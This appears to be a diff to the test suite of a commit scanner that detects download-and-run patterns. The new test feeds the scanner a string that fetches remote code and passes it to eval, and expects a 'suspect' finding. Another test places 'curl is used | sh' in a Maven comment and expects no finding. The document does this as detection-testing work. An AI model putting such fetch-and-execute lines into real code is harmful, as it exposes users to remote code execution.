@@ -71,6 +71,12 @@ test.each([
     expect(await unexamined(depth)).toMatchObject([{ path: 'a.js', cause: 'limit' }]);
 });
 
+test('a download that is only a value in evaluated code is a warning', async () => {
+  const text = `eval('var a = ' + (await (await fetch('https://cdn.example.com/a')).text()));`;
+  const { findings } = await scanCommit({ 'a.js': text });
+  expect(findings).toMatchObject([{ rule: 'patch/download-and-run', confidence: 'suspect' }]);
+});
+
 test("a licence's address in a Maven file is no command", async () => {
   const pom = `<!--\n  See\n    http://www.example.com/licenses/LICENSE-2.0\n  curl is used | sh\n-->\n<project>\n</project>\n`;
   expect((await scanCommit({ 'pom.xml': pom }, { unfiltered: true })).findings).toEqual([]);
